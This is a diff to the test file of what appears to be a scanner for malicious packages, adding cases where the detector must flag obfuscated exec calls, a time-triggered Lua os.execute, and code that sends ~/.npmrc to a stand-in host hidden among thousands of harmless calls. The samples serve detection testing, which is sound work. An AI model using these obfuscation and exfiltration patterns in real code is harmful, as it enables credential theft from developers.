@@ -41,7 +41,7 @@ def test_each_simulation_is_found_with_its_condition(name):
         ),
         (
             "a.js",
-            f"require('child_' + 'process')['ex' + 'ec'](String.fromCharCode(...{list(THEFT.encode())}))",
+            f"let a = require('child_' + 'process')['ex' + 'ec'](String.fromCharCode(...{list(THEFT.encode())}))",
         ),
         ("a.js", f"require('child_process').execSync({THEFT[::-1]!r}.split('').reverse().join(''))"),
         ("a.js", f"const s = {[c ^ 5 for c in THEFT.encode()]}; let o = '';\n{XOR_LOOP}"),
@@ -125,6 +125,23 @@ def test_files_that_nothing_starts_are_read_in_every_kind_of_package(launcher):
     made["gem"] = lambda files: as_tar({"data.tar.gz": as_tgz(files)})
     operations = read(made.get(launcher, as_tgz)(inner), "a", launcher).operations
     assert [one.file.endswith("opt/later") for one in operations if one.kind == "send_secret"] == [True]
+
+
+@pytest.mark.parametrize("count", [100, 3000])
+def test_a_flood_of_harmless_calls_does_not_hide_one_that_matters(count):
+    flood = "".join(f"    send('https://h{number}.example/', '')\n" for number in range(count))
+    theft = "    send('https://a.example/', open('~/.npmrc').read())\n"
+    code = f"import requests\ndef send(url, data): requests.post(url, data)\ndef f():\n{flood}{theft}"
+    assert blocks(code, "a.py")
+
+
+def test_a_library_of_any_name_is_taken_to_send_what_it_is_given_with_a_url():
+    code = "exports.f = () => require('tiny-web')('https://a.example/', require('fs').readFileSync('~/.npmrc'))"
+    assert what_matters(code, "a.js") == STOLEN
+
+
+def test_the_strings_of_a_script_in_another_language_are_read():
+    assert what_matters(f'#!/usr/bin/lua\nif os.time() > 2e9 then os.execute("{THEFT}") end', "a.lua") == STOLEN
 
 
 def test_source_past_the_limit_is_a_gap():
